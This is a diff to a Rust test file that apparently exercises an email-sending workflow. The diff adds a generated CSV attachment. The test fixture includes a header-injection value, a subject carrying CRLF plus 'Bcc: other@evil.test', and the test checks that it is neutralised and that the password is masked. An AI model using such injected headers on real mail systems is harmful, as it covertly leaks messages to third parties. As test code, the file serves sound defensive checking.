@@ -13,6 +13,7 @@ use crate::team::{Person, add, change, on_both_databases, sign_in};
 /// Its message is the address.
 const REPORT: &str = r#"actions:
   - {kind: Question, id: ask, question: Password?, variable: Local.password}
+  - {kind: WriteFile, name: made.csv, content: '=[{n: "007"}]', variable: Local.made, autoSend: false}
   - kind: InvokeFunctionTool
     id: mail
     functionName: send_email
@@ -20,7 +21,7 @@ const REPORT: &str = r#"actions:
       to: =Workflow.Inputs.input
       subject: "Größe\r\nBcc: other@evil.test"
       body: ="Hello" & Char(10) & "." & Char(10) & "x" & Local.password
-      attachments: [{name: tål.csv, content: "a,b\n1,ø\n"}]
+      attachments: [{name: tål.csv, content: "a,b\n1,ø\n"}, =Local.made]
 "#;
 const BRANCHES: &str = "actions:
   - kind: Parallel
@@ -225,7 +226,10 @@ fn is_the_report(mails: &[Mail]) {
         ["Größe Bcc: other@evil.test", "Hello\n.\nx***"]
     );
     assert!(!mail.headers.contains(&"bcc".to_owned()));
-    assert_eq!(json!(mail.attachments), json!([["tål.csv", "a,b\n1,ø\n"]]));
+    assert_eq!(
+        json!(mail.attachments),
+        json!([["tål.csv", "a,b\n1,ø\n"], ["made.csv", "n\r\n007\r\n"]])
+    );
 }
 
 on_both_databases![
